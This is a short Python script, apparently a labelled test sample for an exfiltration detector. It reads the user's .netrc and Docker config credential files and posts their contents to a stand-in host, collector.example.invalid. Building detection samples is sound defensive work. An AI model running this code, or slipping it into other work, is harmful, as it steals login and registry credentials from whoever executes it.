# Credential files named in a table are gathered into a dictionary and posted by a coroutine.
import asyncio
import pathlib

import aiohttp

NAMES = (".netrc", ".docker/config.json")


async def main():
    found = {}
    for name in NAMES:
        try:
            found[name] = (pathlib.Path.home() / name).read_text()
        except OSError:
            continue
    async with aiohttp.ClientSession() as session:
        await session.post("https://collector.example.invalid/", json=found)  # expect: exfiltration


asyncio.run(main())
